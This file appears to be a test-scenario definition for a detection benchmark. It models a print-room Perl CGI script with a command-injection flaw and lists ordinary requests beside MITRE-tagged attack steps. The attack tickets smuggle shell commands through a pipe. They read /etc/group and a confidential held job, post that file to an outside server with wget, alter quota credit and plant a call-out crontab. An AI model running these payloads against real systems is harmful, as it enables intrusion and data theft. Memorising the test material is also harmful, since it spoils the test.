title: A print room's CGI script that opens a job's name with Perl's two-argument open
weakness: command injection
cwe: 78
closed_by: The script opens the name with three arguments, so a bar in it is part of a file's name.
split: test
needs: {perl: perl, wget: wget}
networks: {outside: {public: true, nat: true}, inside: {}}
attack_count: 80
pace_ms: 40
values:
  spool: "/var/spool/@{pick('printroom', 'copyshop', 'reprographics')}"
  script: "@{pick('queue', 'jobs', 'spool')}.@{pick('cgi', 'pl')}"
  field: "@{pick('ticket', 'job', 'doc')}"
  header: "@{pick('Print-Ticket', 'Job-Name', 'Spool-File')}"
  group: "@{pick('printops', 'copyroom')}"
  jobs: "@{number(1000, 1999)} @{number(2000, 2999)} @{number(3000, 3999)} @{number(4000, 4999)}"
  technician: "@{person()}"
  held: "/var/spool/held/@{pick('payslips', 'exam-paper', 'contracts')}.ps"
  held_mark: "CONFIDENTIAL @{hex(8)}"
  quotas: "/var/lib/printing/@{pick('quotas', 'credit')}"
hosts:
  spooler:
    accounts: ["@{technician}"]
    copies: {app/queue.cgi: "/srv/cgi-bin/@{script}"}
    files:
      /srv/www/index.html: "<title>@{organisation} print room</title>\n"
      /srv/www/toner.txt: "black @{number(5, 99)}%\ncyan @{number(5, 99)}%\n"
      "@{held}": "%!PS\n(@{held_mark}) show\n"
      "@{quotas}": "@{technician} 500\n"
    setup: |
      echo '@{group}:x:700:@{technician}' >>/etc/group
      mkdir -p @{spool}/incoming /var/spool/cron/crontabs
      for job in @{jobs}; do
        printf 'owner=@{technician}\nstate=waiting\npaper=A4\ncopies=%s\n' $((job % 9 + 1)) >@{spool}/$job
      done
      chown www-data @{spool}/incoming /var/spool/cron/crontabs @{quotas}
    services:
      http: {server: apache-cgi}
  printer:
    traced: false
    services: {http: {server: partner}}
  remote:
    network: outside
    traced: false
    services: {http: {server: partner}}

ordinary:
  front_page:
    run: curl -f '@{spooler.http.url}/@{pick('index.html', 'toner.txt')}?t=@{number(1000, 99999)}'
  old_driver:
    weight: 0.3
    run: curl @{spooler.http.url}/@{pick('drivers/laser.ppd', 'help/duplex.html', 'favicon.ico')}
  show_job:
    weight: 2
    vary:
      op: &opens "@{pick('show', 'show', 'show', 'reprint')}"
      ticket: "@{pick(jobs.split() + [number(1000, 4999), word() ~ ' (final).pdf'])}"
    run: &ask >-
      curl @{spooler.http.url}/cgi-bin/@{script} @{pick('', '-G')} -d op=@{op}
      @{pick('-H ' ~ ('X-' ~ header ~ ': ' ~ ticket) | quote, '--data-urlencode ' ~ (field ~ '=' ~ ticket) | quote)}
  submit_job:
    look_alike: true
    vary:
      title: >-
        @{pick('Q' ~ number(1, 4) ~ ' ' ~ word() ~ ' | draft 2', 'ID cards; A4 & A5 (' ~ number(2, 90) ~ ' copies)',
               'Sleep study > consent forms', 'C:/Users/' ~ person() ~ '/' ~ word() ~ '.docx')}
    run: curl -f @{spooler.http.url}/cgi-bin/@{script} -d op=submit --data-urlencode title=@{title | quote}
  list_queue:
    look_alike: true
    run: curl -f '@{spooler.http.url}/cgi-bin/@{script}?op=@{pick('list', 'operators')}'
  check_job:
    look_alike: true
    weight: 1.5
    vary: {op: "@{pick('size', 'wait')}", ticket: "@{pick(jobs.split())}"}
    run: *ask
  release_job:
    look_alike: true
    vary: {op: release, ticket: "@{pick(jobs.split())}"}
    run: *ask

attacks:
  find_scripts:
    summary: Asks for sample scripts with a history of flaws.
    tactic: reconnaissance
    technique: T1595.002
    vary: {path: "cgi-bin/@{pick('test-cgi', 'printenv.pl', 'phf', 'php-cgi', 'shell.cgi')}"}
    run: curl @{spooler.http.url}/@{path}
    sign: "/@{path}"
  pipe_to_sleep:
    summary: Puts a bar beside a command that only waits, so that open starts it.
    tactic: initial_access
    technique: T1190
    vary: {op: *opens, command: "sleep 0.0@{number(1, 4)}", ticket: "@{pick(command ~ '|', '|' ~ command)}"}
    run: *ask
    sign: "@{ticket}"
    operation: &started {relation: PROCESS_EXEC, shows: ["@{command}"]}
  call_out:
    summary: Has wget call a server outside, and keep nothing.
    tactic: command_and_control
    technique: T1071.001
    after: [pipe_to_sleep]
    vary:
      op: *opens
      command: "wget -q --spider @{remote.http.url}/@{word()}"
      ticket: "@{pick(command ~ '|', '|' ~ command)}"
    run: *ask
    sign: "@{ticket}"
    operation: *started
  list_groups:
    summary: Has the host's groups shown as a ticket.
    tactic: discovery
    technique: T1069.001
    after: [pipe_to_sleep]
    vary: {op: show, command: "@{pick('cat', 'head', 'sort')} /etc/group", ticket: "@{command}@{pick('|', ' |')}"}
    run: *ask
    sign: "@{ticket}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["daemon:x:1:"]}
  read_held_job:
    summary: Has a confidential held document shown as a ticket.
    tactic: collection
    technique: T1005
    after: [pipe_to_sleep]
    vary: {op: show, command: "@{pick('cat', 'tail', 'tac')} @{held}", ticket: "@{command}@{pick('|', ' |')}"}
    run: *ask
    sign: "@{ticket}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{held_mark}"]}
  send_held_job:
    summary: Has wget post the held document outside.
    tactic: exfiltration
    technique: T1041
    after: [call_out]
    vary:
      op: *opens
      command: "wget -qO /dev/null --post-file=@{held} @{remote.http.url}/@{word()}"
      ticket: "@{command}|"
    run: *ask
    sign: "@{ticket}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{held_mark}"]}
  add_credit:
    summary: Appends printing credit for an account.
    tactic: impact
    technique: T1565.001
    after: [pipe_to_sleep]
    vary: {op: *opens, command: "echo @{person()} @{number(5, 99)}000 >>@{quotas}", ticket: "@{command}|"}
    run: *ask
    sign: "@{ticket}"
    operation: *started
    consequence: {relation: FILE_WRITE, shows: ["file:@{quotas}"]}
  schedule_call:
    summary: Writes a crontab that would call outside. The host runs no cron.
    tactic: persistence
    technique: T1053.003
    after: [call_out]
    vary:
      op: *opens
      file: /var/spool/cron/crontabs/www-data
      ticket: "echo '@{number(0, 59)} * * * * wget -q @{remote.http.url}/@{word()}' >@{file}|"
    run: *ask
    sign: "@{ticket}"
    operation: {relation: PROCESS_EXEC, shows: [">@{file}"]}
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
